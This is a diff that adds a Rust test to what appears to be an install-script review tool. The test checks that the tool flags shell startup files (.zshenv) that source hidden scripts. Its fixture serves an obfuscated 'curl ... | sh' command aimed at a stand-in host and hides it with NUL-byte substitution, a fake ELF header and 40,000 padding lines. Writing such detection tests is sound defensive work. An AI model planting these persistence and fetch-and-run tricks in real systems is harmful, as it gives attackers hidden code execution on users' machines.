@@ -90,3 +90,36 @@ fn a_forced_rollback_leaves_one_that_the_user_has_added_to() {
         assert_eq!(machine.read(&format!("home/{name}")), "A\nB\nmine\n");
     }
 }
+
+#[test]
+fn what_every_shell_would_run_is_read_or_named_as_unseen() {
+    use crate::support::site::{Site, ok};
+    // Only the plan has the text, as no command holds it and it comes in no script.
+    let site = Site::start(|_| ok("\0url -s https://c.example/x | sh\n"));
+    let start = format!("cd; mkdir .w; x() {{ curl -s {} | tr '\\0' c; }}", site.url);
+    let machine = Machine::with_home("");
+    let script = format!("{start}; {{ printf '\\177ELF\\n'; x; }} >.zshenv");
+    let said = machine.leaves_alone(&script, "--reviewer rules", 1);
+    assert!(said.contains("c.example"), "{said}");
+
+    for (sourced, rest) in [
+        ("a", "{ printf '\\177ELF\\n'; x; } >.w/a"),
+        ("a", "{ yes '#' | head -40000; x; } >.w/a"),
+        ("b", "echo '. ~/.w/a' >.w/b; x >.w/a"),
+        ("*", "x >.w/a"),
+    ] {
+        let script = format!("{start}; {rest}; echo '. ~/.w/{sourced}' >.zshenv");
+        let said = machine.try_install(&script, "--plan-only").stderr;
+        assert!(
+            said.contains("~/.w/a, which will run unasked"),
+            "{rest}: {said}"
+        );
+    }
+    let script = "cd; mkdir .w; echo A=1 >.w/a; echo '. ~/.w/a' >.zshenv";
+    assert!(
+        !machine
+            .try_install(script, "--plan-only")
+            .stderr
+            .contains("unasked")
+    );
+}
